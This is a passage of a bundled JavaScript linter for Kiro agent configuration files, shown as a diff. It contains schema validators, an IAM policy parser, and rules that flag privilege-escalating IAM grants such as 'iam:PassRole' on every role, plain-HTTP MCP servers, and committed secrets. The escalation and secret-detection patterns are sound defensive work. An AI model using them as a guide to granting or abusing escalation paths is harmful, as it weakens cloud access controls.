{vErrors.push(err36);}errors++;}}if(data64.effect !== undefined){let data66 = data64.effect;if(!((((data66 === "allow") || (data66 === "evaluate")) || (data66 === "ask")) || (data66 === "deny"))){const err37 = {instancePath:instancePath+"/roles/" + key3.replace(/~/g, "~0").replace(/\//g, "~1")+"/ceiling/" + i5+"/effect",schemaPath:"#/properties/roles/additionalProperties/properties/ceiling/items/properties/effect/enum",keyword:"enum",params:{allowedValues: schema36.properties.roles.additionalProperties.properties.ceiling.items.properties.effect.enum},schema:schema36.properties.roles.additionalProperties.properties.ceiling.items.properties.effect.enum,parentSchema:schema36.properties.roles.additionalProperties.properties.ceiling.items.properties.effect,data:data66};if(vErrors === null){vErrors = [err37];}else {vErrors.push(err37);}errors++;}}if(data64.match !== undefined){let data67 = data64.match;if(Array.isArray(data67)){const len6 = data67.length;for(let i6=0; i6<len6; i6++){let data68 = data67[i6];if(typeof data68 !== "string"){const err38 = {instancePath:instancePath+"/roles/" + key3.replace(/~/g, "~0").replace(/\//g, "~1")+"/ceiling/" + i5+"/match/" + i6,schemaPath:"#/properties/roles/additionalProperties/properties/ceiling/items/properties/match/items/type",keyword:"type",params:{type: "string"},schema:schema36.properties.roles.additionalProperties.properties.ceiling.items.properties.match.items.type,parentSchema:schema36.properties.roles.additionalProperties.properties.ceiling.items.properties.match.items,data:data68};if(vErrors === null){vErrors = [err38];}else {vErrors.push(err38);}errors++;}}}else {const err39 = {instancePath:instancePath+"/roles/" + key3.replace(/~/g, "~0").replace(/\//g, "~1")+"/ceiling/" + i5+"/match",schemaPath:"#/properties/roles/additionalProperties/properties/ceiling/items/properties/match/type",keyword:"type",params:{type: "array"},schema:schema36.properties.roles.additionalProperties.properties.ceiling.items.properties.match.type,parentSchema:schema36.properties.roles.additionalProperties.properties.ceiling.items.properties.match,data:data67};if(vErrors === null){vErrors = [err39];}else {vErrors.push(err39);}errors++;}}if(data64.exclude !== undefined){let data69 = data64.exclude;if(Array.isArray(data69)){const len7 = data69.length;for(let i7=0; i7<len7; i7++){let data70 = data69[i7];if(typeof data70 !== "string"){const err40 = {instancePath:instancePath+"/roles/" + key3.replace(/~/g, "~0").replace(/\//g, "~1")+"/ceiling/" + i5+"/exclude/" + i7,schemaPath:"#/properties/roles/additionalProperties/properties/ceiling/items/properties/exclude/items/type",keyword:"type",params:{type: "string"},schema:schema36.properties.roles.additionalProperties.properties.ceiling.items.properties.exclude.items.type,parentSchema:schema36.properties.roles.additionalProperties.properties.ceiling.items.properties.exclude.items,data:data70};if(vErrors === null){vErrors = [err40];}else {vErrors.push(err40);}errors++;}}}else {const err41 = {instancePath:instancePath+"/roles/" + key3.replace(/~/g, "~0").replace(/\//g, "~1")+"/ceiling/" + i5+"/exclude",schemaPath:"#/properties/roles/additionalProperties/properties/ceiling/items/properties/exclude/type",keyword:"type",params:{type: "array"},schema:schema36.properties.roles.additionalProperties.properties.ceiling.items.properties.exclude.type,parentSchema:schema36.properties.roles.additionalProperties.properties.ceiling.items.properties.exclude,data:data69};if(vErrors === null){vErrors = [err41];}else {vErrors.push(err41);}errors++;}}}else {const err42 = {instancePath:instancePath+"/roles/" + key3.replace(/~/g, "~0").replace(/\//g, "~1")+"/ceiling/" + i5,schemaPath:"#/properties/roles/additionalProperties/properties/ceiling/items/type",keyword:"type",params:{type: "object"},schema:schema36.properties.roles.additionalProperties.properties.ceiling.items.type,parentSchema:schema36.properties.roles.additionalProperties.properties.ceiling.items,data:data64};if(vErrors === null){vErrors = [err42];}else {vErrors.push(err42);}errors++;}}}else {const err43 = {instancePath:instancePath+"/roles/" + key3.replace(/~/g, "~0").replace(/\//g, "~1")+"/ceiling",schemaPath:"#/properties/roles/additionalProperties/properties/ceiling/type",keyword:"type",params:{type: "array"},schema:schema36.properties.roles.additionalProperties.properties.ceiling.type,parentSchema:schema36.properties.roles.additionalProperties.properties.ceiling,data:data63};if(vErrors === null){vErrors = [err43];}else {vErrors.push(err43);}errors++;}}if(data60.iamPolicy !== undefined){let data71 = data60.iamPolicy;if(typeof data71 === "string"){if(data71.length < 1){const err44 = {instancePath:instancePath+"/roles/" + key3.replace(/~/g, "~0").replace(/\//g, "~1")+"/iamPolicy",schemaPath:"#/properties/roles/additionalProperties/properties/iamPolicy/minLength",keyword:"minLength",params:{limit: 1},schema:1,parentSchema:schema36.properties.roles.additionalProperties.properties.iamPolicy,data:data71};if(vErrors === null){vErrors = [err44];}else {vErrors.push(err44);}errors++;}}else {const err45 = {instancePath:instancePath+"/roles/" + key3.replace(/~/g, "~0").replace(/\//g, "~1")+"/iamPolicy",schemaPath:"#/properties/roles/additionalProperties/properties/iamPolicy/type",keyword:"type",params:{type: "string"},schema:schema36.properties.roles.additionalProperties.properties.iamPolicy.type,parentSchema:schema36.properties.roles.additionalProperties.properties.iamPolicy,data:data71};if(vErrors === null){vErrors = [err45];}else {vErrors.push(err45);}errors++;}}}else {const err46 = {instancePath:instancePath+"/roles/" + key3.replace(/~/g, "~0").replace(/\//g, "~1"),schemaPath:"#/properties/roles/additionalProperties/type",keyword:"type",params:{type: "object"},schema:schema36.properties.roles.additionalProperties.type,parentSchema:schema36.properties.roles.additionalProperties,data:data60};if(vErrors === null){vErrors = [err46];}else {vErrors.push(err46);}errors++;}}}else {const err47 = {instancePath:instancePath+"/roles",schemaPath:"#/properties/roles/type",keyword:"type",params:{type: "object"},schema:schema36.properties.roles.type,parentSchema:schema36.properties.roles,data:data59};if(vErrors === null){vErrors = [err47];}else {vErrors.push(err47);}errors++;}}if(data.tests !== undefined){let data72 = data.tests;if(Array.isArray(data72)){const len8 = data72.length;for(let i8=0; i8<len8; i8++){let data73 = data72[i8];if(data73 && typeof data73 == "object" && !Array.isArray(data73)){if(data73.agent === undefined){const err48 = {instancePath:instancePath+"/tests/" + i8,schemaPath:"#/properties/tests/items/required",keyword:"required",params:{missingProperty: "agent"},schema:schema36.properties.tests.items.required,parentSchema:schema36.properties.tests.items,data:data73};if(vErrors === null){vErrors = [err48];}else {vErrors.push(err48);}errors++;}for(const key6 in data73){if(!((((((key6 === "agent") || (key6 === "name")) || (key6 === "headless")) || (key6 === "deny")) || (key6 === "ask")) || (key6 === "allow"))){const err49 = {instancePath:instancePath+"/tests/" + i8,schemaPath:"#/properties/tests/items/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key6},schema:false,parentSchema:schema36.properties.tests.items,data:data73};if(vErrors === null){vErrors = [err49];}else {vErrors.push(err49);}errors++;}}if(data73.agent !== undefined){let data74 = data73.agent;if(typeof data74 !== "string"){const err50 = {instancePath:instancePath+"/tests/" + i8+"/agent",schemaPath:"#/properties/tests/items/properties/agent/type",keyword:"type",params:{type: "string"},schema:schema36.properties.tests.items.properties.agent.type,parentSchema:schema36.properties.tests.items.properties.agent,data:data74};if(vErrors === null){vErrors = [err50];}else {vErrors.push(err50);}errors++;}}if(data73.name !== undefined){let data75 = data73.name;if(typeof data75 !== "string"){const err51 = {instancePath:instancePath+"/tests/" + i8+"/name",schemaPath:"#/properties/tests/items/properties/name/type",keyword:"type",params:{type: "string"},schema:schema36.properties.tests.items.properties.name.type,parentSchema:schema36.properties.tests.items.properties.name,data:data75};if(vErrors === null){vErrors = [err51];}else {vErrors.push(err51);}errors++;}}if(data73.headless !== undefined){let data76 = data73.headless;if(typeof data76 !== "boolean"){const err52 = {instancePath:instancePath+"/tests/" + i8+"/headless",schemaPath:"#/properties/tests/items/properties/headless/type",keyword:"type",params:{type: "boolean"},schema:schema36.properties.tests.items.properties.headless.type,parentSchema:schema36.properties.tests.items.properties.headless,data:data76};if(vErrors === null){vErrors = [err52];}else {vErrors.push(err52);}errors++;}}if(data73.deny !== undefined){if(!(validate142(data73.deny, {instancePath:instancePath+"/tests/" + i8+"/deny",parentData:data73,parentDataProperty:"deny",rootData}))){vErrors = vErrors === null ? validate142.errors : vErrors.concat(validate142.errors);errors = vErrors.length;}}if(data73.ask !== undefined){if(!(validate142(data73.ask, {instancePath:instancePath+"/tests/" + i8+"/ask",parentData:data73,parentDataProperty:"ask",rootData}))){vErrors = vErrors === null ? validate142.errors : vErrors.concat(validate142.errors);errors = vErrors.length;}}if(data73.allow !== undefined){if(!(validate142(data73.allow, {instancePath:instancePath+"/tests/" + i8+"/allow",parentData:data73,parentDataProperty:"allow",rootData}))){vErrors = vErrors === null ? validate142.errors : vErrors.concat(validate142.errors);errors = vErrors.length;}}}else {const err53 = {instancePath:instancePath+"/tests/" + i8,schemaPath:"#/properties/tests/items/type",keyword:"type",params:{type: "object"},schema:schema36.properties.tests.items.type,parentSchema:schema36.properties.tests.items,data:data73};if(vErrors === null){vErrors = [err53];}else {vErrors.push(err53);}errors++;}}}else {const err54 = {instancePath:instancePath+"/tests",schemaPath:"#/properties/tests/type",keyword:"type",params:{type: "array"},schema:schema36.properties.tests.type,parentSchema:schema36.properties.tests,data:data72};if(vErrors === null){vErrors = [err54];}else {vErrors.push(err54);}errors++;}}}else {const err55 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema36.type,parentSchema:schema36,data};if(vErrors === null){vErrors = [err55];}else {vErrors.push(err55);}errors++;}validate99.errors = vErrors;return errors === 0;}const sandbox = validate166;const schema40 = {"$schema":"http://json-schema.org/draft-07/schema#","title":"Kiro sandbox (.kiro/settings/sandbox.json)","type":"object","required":["enabled"],"properties":{"$schema":{},"enabled":{"type":"boolean"},"networkAccess":{"enum":["DEFAULT_BLOCKED","COMMON_DEPENDENCIES","DEFAULT_ALLOWED"],"default":"DEFAULT_BLOCKED"},"mcpSandboxing":{"type":"boolean","default":false},"fsMode":{}},"additionalProperties":false};function validate166(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){if(data.enabled === undefined){const err0 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "enabled"},schema:schema40.required,parentSchema:schema40,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}for(const key0 in data){if(!(((((key0 === "$schema") || (key0 === "enabled")) || (key0 === "networkAccess")) || (key0 === "mcpSandboxing")) || (key0 === "fsMode"))){const err1 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema40,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.enabled !== undefined){let data0 = data.enabled;if(typeof data0 !== "boolean"){const err2 = {instancePath:instancePath+"/enabled",schemaPath:"#/properties/enabled/type",keyword:"type",params:{type: "boolean"},schema:schema40.properties.enabled.type,parentSchema:schema40.properties.enabled,data:data0};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}if(data.networkAccess !== undefined){let data1 = data.networkAccess;if(!(((data1 === "DEFAULT_BLOCKED") || (data1 === "COMMON_DEPENDENCIES")) || (data1 === "DEFAULT_ALLOWED"))){const err3 = {instancePath:instancePath+"/networkAccess",schemaPath:"#/properties/networkAccess/enum",keyword:"enum",params:{allowedValues: schema40.properties.networkAccess.enum},schema:schema40.properties.networkAccess.enum,parentSchema:schema40.properties.networkAccess,data:data1};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.mcpSandboxing !== undefined){let data2 = data.mcpSandboxing;if(typeof data2 !== "boolean"){const err4 = {instancePath:instancePath+"/mcpSandboxing",schemaPath:"#/properties/mcpSandboxing/type",keyword:"type",params:{type: "boolean"},schema:schema40.properties.mcpSandboxing.type,parentSchema:schema40.properties.mcpSandboxing,data:data2};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}}else {const err5 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema40.type,parentSchema:schema40,data};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}validate166.errors = vErrors;return errors === 0;}
+;// CONCATENATED MODULE: ./lib/src/policy/iam-document.js
+
+
+
+
+
+
+
+
+
+
+
+
+
+
+
+
+const oneOrMany = (node) => (!node ? [] : Array.isArray(node.value) ? node.items : [node]);
+function parseDocument(file) {
+    const { root, error, laxity } = parseJson(file);
+    if (!root || error)
+        return { statements: [], flaw: error };
+    const statements = oneOrMany(root.get('Statement'));
+    const unclear = statements.find((item) => ['Action', 'Resource'].some((key) => !item.get(key) === !item.get(`Not${key}`)));
+    const [repeated] = overridden(root);
+    const flaw = laxity ??
+        validate(root, iamPolicy)[0] ??
+        (repeated && { origin: repeated, message: `${text_code(repeated.name)} is given twice` }) ??
+        (unclear && {
+            origin: unclear,
+            message: 'a statement needs one of `Action` and `NotAction`, and one of `Resource` and `NotResource`',
+        });
+    return { statements: flaw ? [] : statements, flaw };
+}
+async function readIamDocument(tree, path) {
+    const target = tree.resolve(path);
+    const unreadable = (message) => ({ statements: [], flaw: { origin: fileOrigin(target.path), message } });
+    if (target.kind === 'unseen')
+        return { path, id: target.id, ...unreadable(target.reason) };
+    if (target.kind !== 'file')
+        return { path, id: '', statements: [], flaw: undefined };
+    await tree.load([target.path]);
+    const content = tree.content(target.path);
+    const parse = () => 'text' in content ? parseDocument(new SourceFile(target.path, content.text)) : unreadable(content.problem);
+    return { path, id: target.entry.id, ...withinLimits(parse, (limit) => unreadable(`it is ${limit}`)) };
+}
+const IN_ACTION = repeat(chars(allBut(oneOf(IAM_SEPARATOR))), 0);
+const actionLanguage = ({ text }) => matching(parseWildcard(text.toLowerCase(), { star: IN_ACTION, question: true }), IAM_SEPARATOR, ANY_TEXT);
+const resourceLanguage = ({ text }) => text === '*' ? EVERYTHING : matching(IN_ACTION, IAM_SEPARATOR, parseWildcard(text, { question: true }));
+/** Equal for conditions that differ only in the order of their keys and values. */
+function conditionOf(statement) {
+    const tests = statement.get('Condition')?.members.flatMap((operator) => operator.members.map((key) => canonical([
+        operator.name,
+        key.name.toLowerCase(),
+        oneOrMany(key)
+            .map(({ spelling }) => spelling)
+            .sort(),
+    ])));
+    return tests?.length ? tests.sort().join() : undefined;
+}
+function clausesOf(statement, holding) {
+    const decision = statement.get('Effect')?.text === 'Allow' ? 'allow' : 'deny';
+    const condition = conditionOf(statement);
+    const guard = condition === undefined || holding.has(condition)
+        ? EVERYTHING
+        : opaque(`condition ${condition}`, 'the outcome depends on a `Condition`, and conditions are not compared');
+    const exceptions = [
+        ...oneOrMany(statement.get('NotAction')).map((origin) => ({ origin, language: actionLanguage(origin) })),
+        ...oneOrMany(statement.get('NotResource')).map((origin) => ({ origin, language: resourceLanguage(origin) })),
+    ];
+    const resources = statement.get('Resource')
+        ? anyOf(oneOrMany(statement.get('Resource')).map(resourceLanguage))
+        : EVERYTHING;
+    const where = () => resources === EVERYTHING
+        ? ''
+        : ` on ${codes(oneOrMany(statement.get('Resource')).map(({ text }) => text), 2)}`;
+    const named = (node, what) => relabel(node, () => `the ${text_code(statement.get('Effect')?.text ?? '')} of ${what}${where()}`, node.list);
+    const actions = oneOrMany(statement.get('Action'));
+    if (!statement.get('Action'))
+        return [
+            clause(decision, allOf([resources, guard]), named(statement.get('NotAction') ?? statement, 'all other actions'), exceptions),
+        ];
+    return actions.map((node) => clause(decision, allOf([actionLanguage(node), resources, guard]), named(node, text_code(node.text)), exceptions));
+}
+/** An explicit deny wins, and what no statement allows is refused. Conditions in `holding` are taken as met. */
+function iamPolicyOf({ statements }, holding = new Set()) {
+    return [
+        ...strictestWins(statements.flatMap((statement) => clausesOf(statement, holding))),
+        clause('absent', EVERYTHING, 'No statement allows it.'),
+    ];
+}
+/** The model holds actions in lower case. This gives one back as a document or AWS spells it. */
+function spelt(resource, documents) {
+    const written = documents.flatMap(({ statements }) => statements.flatMap((item) => [...oneOrMany(item.first('Action', 'NotAction'))].map(({ text }) => text)));
+    return resource.replace(/^\S+/, (action) => [...KNOWN_IAM_ACTIONS, ...written].find((name) => name.toLowerCase() === action) ?? action);
+}
+
+;// CONCATENATED MODULE: ./lib/src/rules/iam-escalation.js
+
+
+
+
+
+
+
+
+const searching = (source) => ({
+    ...risk('iamEscalate'),
+    examples: [],
+    searched: lazy(() => matching(wholeRegex(source))),
+});
+const SOUGHT = lazy(() => ({
+    passEveryRole: { ...searching('iam:passrole arn:aws:iam::[0-9]+:role/any-role'), examples: ['iam:passrole *'] },
+    passSomeRole: searching(onAnyResource(['iam:PassRole'])),
+    takeRole: searching(onAnyResource(ROLE_TAKING_ACTIONS)),
+    escalate: searching(onAnyResource(ESCALATING_ACTIONS)),
+}));
+function iam_escalation_check(document, surroundings) {
+    const policy = iamPolicyOf(document);
+    const hits = (sought, gives, advice) => grantsOf({ access: () => policy, capabilities: ['iam'] }, surroundings, sought).map(({ origin, example }) => {
+        const resource = spelt(example.resource, [document]);
+        return {
+            origin,
+            key: resource.replace(/ .*/s, ''),
+            example: { ...example, resource },
+            message: `${capitalized(origin.label)} ${gives}, as in ${text_code(resource)}. ${advice}`,
+        };
+    });
+    const { passEveryRole, passSomeRole, takeRole, escalate } = SOUGHT();
+    return [
+        ...hits(risk('iamAdminister'), 'is administrator access', 'List the actions that the role needs.'),
+        ...hits(passEveryRole, 'can pass every role to a service', 'Name the roles in `Resource`.'),
+        ...hits(escalate, 'lets the role take more rights', 'Remove the action, or keep it for people.'),
+        ...(hits(passSomeRole, '', '').length > 0
+            ? hits(takeRole, 'starts code under a role that `iam:PassRole` hands it', 'Make sure that role is no stronger than this one.')
+            : []),
+    ];
+}
+const iamEscalation = {
+    id: 'iam-escalation',
+    level: 'warning',
+    summary: "A role's IAM policy is administrator access, or lets the role take more rights.",
+    aboutGrants: true,
+    repository: (surroundings) => surroundings.documents.flatMap((document) => iam_escalation_check(document, surroundings)),
+};
+
+;// CONCATENATED MODULE: ./lib/src/rules/insecure-url.js
+
+const PLAIN_HTTP = /^http:\/\/(?:[^/@]*@)?(\[[^\]]*\]|[^/:?#]+)/i;
+const LOCAL = /^(localhost|.+\.localhost|127(\.\d+){3}|0\.0\.0\.0|\[::1\]|host\.docker\.internal|\$.*)$/i;
+const insecureUrl = {
+    id: 'insecure-url',
+    level: 'warning',
+    summary: 'An MCP server is reached over plain HTTP.',
+    launch: (server) => (server.topic !== 'mcp_server' ? [] : (server.words ?? [server.target])).flatMap((word, index) => {
+        const host = PLAIN_HTTP.exec(word)?.[1];
+        if (host === undefined || LOCAL.test(host))
+            return [];
+        const message = `${capitalized(server.title)} reaches ${text_code(host)} over plain HTTP, so anyone on the way can read its headers and forge its answers. Write \`https://\`.`;
+        return [{ origin: server.wordOrigins[index] ?? server.origin, key: host, message }];
+    }),
+};
+
+;// CONCATENATED MODULE: ./lib/src/rules/invalid-config.js
+
+
+
+const V3_ONLY_KEYS = ['permissions', 'excludedTools', 'includePowers', 'dispatchKind', 'effortLevel', 'memory'];
+function fixOf({ source, document }, { message }) {
+    if (message.includes('byte-order mark'))
+        return { title: 'Remove the byte-order mark', edit: { start: 0, end: 1, text: '' } };
+    if (!message.includes('trailing comma') || !document?.laxity)
+        return undefined;
+    const { line, column } = document.laxity.origin.position;
+    const start = source.offset(line, column);
+    return { title: 'Remove the trailing comma', edit: { start, end: start + 1, text: '' } };
+}
+const invalid_config_hitOf = (file, problem, level, prefix = '') => ({
+    origin: problem.origin,
+    message: `${capitalized(problem.message)}.${problem.advice} ${prefix}${problem.effect}`,
+    key: problem.message,
+    level,
+    fix: fixOf(file, problem),
+});
+/** Repeated keys and missing prompt files have rules of their own. */
+const isOurs = ({ kind, fatal }) => kind === 'invalid' || (kind === 'unknown-key' && fatal);
+/** Whether a file that only V3 loads was written for V3. */
+function isMeantForV3({ file, upgraded, outcomes }) {
+    const root = file.document?.root;
+    if (!root || !outcomes.v3?.agent || upgraded)
+        return false;
+    const hasV3Shape = Array.isArray(root.get('hooks')?.value) || root.get('tools')?.value === '*' || !root.get('name');
+    return hasV3Shape || root.first(...V3_ONLY_KEYS) !== undefined;
+}
+/** Data that only happens to lie in the hooks folder. */
+const isNoHook = ({ kind, document }) => kind === 'hooks' &&
+    document?.root &&
+    !document.error &&
+    !document.root.first('hooks', 'when', 'trigger', 'triggers', 'action', 'actions');
+const invalidConfig = {
+    id: 'invalid-config',
+    level: 'error',
+    summary: 'A file, or a part of one, does not load.',
+    file(file) {
+        const { problems, unreadable, source } = file;
+        if (unreadable !== undefined)
+            return [
+                { origin: fileOrigin(source.path), message: `The file cannot be checked: ${unreadable}.`, key: unreadable },
+            ];
+        const ours = problems.filter(isOurs);
+        // A file in another format altogether has one mistake, not one for each key.
+        const whole = file.kind === 'legacyHook' ? ours[0] : ours.find(({ node }) => node && !node.parent);
+        const level = isNoHook(file) ? 'notice' : file.kind === 'mcp' && source.text.trim() === '' ? 'warning' : undefined;
+        return (whole ? [whole] : ours).map((problem) => invalid_config_hitOf(file, problem, level));
+    },
+    repository: ({ policyMistakes, documents }) => [
+        ...policyMistakes.map(({ origin, message }) => ({
+            origin,
+            key: message,
+            message: `${message} Once merged, this stops every review.`,
+        })),
+        ...documents.flatMap(({ flaw }) => flaw
+            ? [{ origin: flaw.origin, key: flaw.message, message: `The IAM policy cannot be checked: ${flaw.message}.` }]
+            : []),
+    ],
+    agentFile(agentFile, { policy }) {
+        const { file, outcomes } = agentFile;
+        const hits = policy.engines.flatMap((engine) => {
+            const othersLoad = policy.engines.some((other) => other !== engine && outcomes[other]?.agent);
+            const level = othersLoad && engine === 'v2' && isMeantForV3(agentFile) ? 'notice' : undefined;
+            const prefix = (problem) => (othersLoad && problem.fatal ? `Under the ${engine} engine, ` : '');
+            return (outcomes[engine]?.problems.filter(isOurs) ?? []).map((problem) => invalid_config_hitOf(file, problem, level, prefix(problem)));
+        });
+        return uniqueBy(hits.toSorted((a, b) => Number(Boolean(a.level)) - Number(Boolean(b.level))), ({ origin: { position } }) => `${position.line}:${position.column}`);
+    },
+};
+
+;// CONCATENATED MODULE: ./lib/src/rules/invalid-pattern.js
+
+
+
+function consequence({ effect, capability }) {
+    if (effect !== 'deny')
+        return 'Kiro skips it';
+    return V2_LISTS[capability]?.failsClosed
+        ? 'Kiro then refuses every use of the tool'
+        : 'Kiro drops it, so it protects nothing';
+}
+const invalidPattern = {
+    id: 'invalid-pattern',
+    level: 'error',
+    summary: 'A regex or a glob does not compile.',
+    file: (file) => patternEntries(file).flatMap((entry) => {
+        const { node, dialect } = entry;
+        const { error } = dialect(node.text);
+        const hint = error?.includes('look-') ? ' List what may run in the allow list instead.' : '';
+        return error === undefined
+            ? []
+            : [
+                {
+                    origin: node,
+                    key: node.text,
+                    message: `${text_code(node.text)} does not compile: ${error}. ${consequence(entry)}.${hint}`,
+                },
+            ];
+    }),
+    launch(hook) {
+        if (!('guard' in hook) || hook.guard || hook.matcherError === undefined || !hook.matcher)
+            return [];
+        return [
+            {
+                origin: hook.matcher,
+                key: hook.matcher.label,
+                message: `${hook.matcher.label} does not compile: ${hook.matcherError}. The hook never fires.`,
+            },
+        ];
+    },
+};
+
+;// CONCATENATED MODULE: ./lib/src/kiro/secret-values.js
+
+/** What a string is the value of: its key, or the option before it among `args`. */
+function secret_values_labelOf(node) {
+    const option = typeof node.key === 'number' ? node.parent?.children[node.key - 1]?.text : undefined;
+    return typeof node.key === 'string' ? node.key : option && /^--[\w-]+$/.test(option) ? option : '';
+}
+const stringsIn = ({ document }) => document?.root?.descendants().filter(({ text }) => text !== '') ?? [];
+function secretValues(file) {
+    return stringsIn(file).flatMap((node) => {
+        const label = secret_values_labelOf(node);
+        return secretsIn(node.text, isSecretName(label) ? label : '').map((secret) => ({ node, label, secret }));
+    });
+}
+/** The ranges of a file's text that must not be shown: its secrets, and every variable's and header's value. */
+function privateRanges(file) {
+    const passedOn = stringsIn(file).filter(({ parent }) => parent?.key === 'env' || parent?.key === 'headers');
+    return [...passedOn, ...secretValues(file).map(({ node }) => node)].map(({ start, end }) => [start, end]);
+}
+
+;// CONCATENATED MODULE: ./lib/src/rules/literal-secret.js
+
+
+
+
+const PLACEHOLDER = /your|example|sample|dummy|placeholder|change[_-]?me|replace|insert|redacted|fake|todo|[_-]here|x{4}|\*{3}|\.{3}|<.*>|^__.*__$|0{6}|12345/i;
+const DEFAULT_PASSWORD = /^(pass(word)?|secret|postgres|root|admin|test|user|guest|dev)$/i;
+const looksRandom = (value) => value.length >= 16 && /\d/.test(value) && /[a-z]/i.test(value) && !/^[./~]|:\/\/|^arn:|\s/.test(value);
+function isReal({ value, evidence }, node) {
+    if (PLACEHOLDER.test(value) || evidence === 'look')
+        return false;
+    if (evidence === 'shape')
+        return /\d|[a-z][A-Z]|^A[KS]IA|^-----/.test(value);
+    // In a prompt, a labelled value is far more often an illustration.
+    if (['prompt', 'description', 'welcomeMessage'].includes(node.field))
+        return false;
+    if (evidence === 'password')
+        return !DEFAULT_PASSWORD.test(value) && !/@(localhost|127\.0\.0\.1)\b/.test(node.text);
+    return looksRandom(value) || (/passw/i.test(node.name) && value.length >= 8 && /\d/.test(value));
+}
+const literal_secret_hitOf = (origin, { value }, where) => ({
+    origin,
+    key: digest(value),
+    message: `${where} holds what looks like a real secret, which everyone who can read the repository now has. Revoke it, and write \`\${NAME}\` to take it from the environment.`,
+});
+const literalSecret = {
+    id: 'literal-secret',
+    level: 'error',
+    summary: 'A token or a password is committed in a configuration file.',
+    file(file) {
+        if (file.kind === 'editor')
+            return [];
+        const { source } = file;
+        const inValues = secretValues(file).filter(({ secret, node }) => isReal(secret, node));
+        // A Markdown body, a comment, or a file that does not parse has no values.
+        const inText = secretsIn(source.text).filter(({ evidence, value }) => evidence === 'shape' && !PLACEHOLDER.test(value) && /\d/.test(value));
+        return [
+            ...inValues.map(({ node, secret, label }) => literal_secret_hitOf({ position: node.position, label: '', list: '' }, secret, text_code(label || node.field))),
+            ...inText.map((secret) => literal_secret_hitOf(source.origin(secret.start, secret.start + secret.value.length, ''), secret, 'This line')),
+        ];
+    },
+};
+
+;// CONCATENATED MODULE: ./lib/src/kiro/resources.js
+
+
+
+function resourceEntries(agent) {
+    return (agent?.get('resources')?.items ?? []).flatMap((item) => {
+        const node = item.get('source') ?? item;
+        const [, scheme = 'file', glob = ''] = /^(?:(file|skill):\/\/)?(.*)$/s.exec(node.text) ?? [];
+        return glob === '' ? [] : [{ node, scheme, glob: glob.replace(/^\$\{?HOME\}?(?=\/)/, '~') }];
+    });
+}
+/** What an agent loads into its context at the start, past every read rule. */
+function resourcesOf(agent, prompt) {
+    return [
+        ...resourceEntries(agent).map(({ node, glob }) => ({
+            origin: node,
+            glob,
+            paths: () => v3Path(/^(\/|~|\.\.)/.test(glob) ? glob : `./${glob}`).language,
+        })),
+        ...(prompt ? [{ origin: prompt.node, glob: displayPath(prompt.path), paths: () => exactly(prompt.path) }] : []),
+    ];
+}
+
+;// CONCATENATED MODULE: ./lib/src/source/tree.js
+
+
+
+const tree_utf8 = new TextDecoder('utf-8', { fatal: true, ignoreBOM: true });
+function decode(blob) {
+    if (blob === 'too large')
+        return { problem: `it is ${describeLimit('fileBytes')}` };
+    try {
+        return { text: tree_utf8.decode(blob) };
+    }
+    catch {
+        return { problem: 'it is not UTF-8 text; save it as UTF-8' };
+    }
+}
+const joinPath = (...parts) => parts.filter(Boolean).join('/');
+const folderOf = (path) => path.slice(0, Math.max(0, path.lastIndexOf('/')));
+/** A snapshot as a file system sees it. Files are fetched with `load`, after which nothing waits. */
+class Tree {
+    snapshot;
+    paths;
+    links;
+    contents;
+    constructor(snapshot, 
+    /** In sorted order. */
+    paths, links, contents = new Map()) {
+        this.snapshot = snapshot;
+        this.paths = paths;
+        this.links = links;
+        this.contents = contents;
+    }
+    static async open(snapshot) {
+        const links = [];
+        snapshot.entries.forEach((entry, path) => entry.kind === 'link' && links.push(path));
+        const tree = new Tree(snapshot, [...snapshot.entries.keys()].sort(), links);
+        await tree.load(links);
+        return tree;
+    }
+    entry(path) {
+        return this.snapshot.entries.get(path);
+    }
+    async load(paths) {
+        const missing = unique(paths).filter((path) => !this.contents.has(path));
+        for (const [path, blob] of await this.snapshot.read(missing))
+            this.contents.set(path, decode(blob));
+    }
+    content(path) {
+        const content = this.contents.get(path);
+        if (!content)
+            throw new Error(`${path} was read before it was loaded`);
+        return content;
+    }
+    /** Empty for a file that was not loaded, or is not text. */
+    loadedText(path) {
+        const content = this.contents.get(path);
+        return content && 'text' in content ? content.text : '';
+    }
+    /** The same tree with other text in one loaded file. */
+    withText(path, text) {
+        return new Tree(this.snapshot, this.paths, this.links, new Map(this.contents).set(path, { text }));
+    }
+    #firstFrom(prefix) {
+        let [low, high] = [0, this.paths.length];
+        while (low < high) {
+            const middle = (low + high) >> 1;
+            if ((this.paths[middle] ?? '') < prefix)
+                low = middle + 1;
+            else
+                high = middle;
+        }
+        return low;
+    }
+    /** Every entry below a folder, with no link followed. */
+    under(folder) {
+        // "0" is the character after "/".
+        return folder === '' ? this.paths : this.paths.slice(this.#firstFrom(`${folder}/`), this.#firstFrom(`${folder}0`));
+    }
+    resolve(path) {
+        const pending = path.split('/').reverse();
+        let current = '';
+        let lastLink = { path, id: '' };
+        const unseen = (reason) => ({ kind: 'unseen', ...lastLink, reason });
+        const leaves = () => unseen(`it leads out of the repository, to ${text_code(lastLink.id || path)}`);
+        for (let hops = 0, name; (name = pending.pop()) !== undefined;) {
+            if (name === '' || name === '.')
+                continue;
+            if (name === '..') {
+                if (current === '')
+                    return leaves();
+                current = folderOf(current);
+                continue;
+            }
+            const next = joinPath(current, name);
+            const entry = this.entry(next);
+            if (entry?.kind === 'submodule') {
+                return { kind: 'unseen', path: next, id: entry.id, reason: 'it is a submodule, whose files are out of sight' };
+            }
+            if (entry?.kind !== 'link') {
+                current = next;
+                continue;
+            }
+            const content = this.content(next);
+            lastLink = { path: next, id: 'text' in content ? content.text : entry.id };
+            if ('problem' in content)
+                return unseen(content.problem);
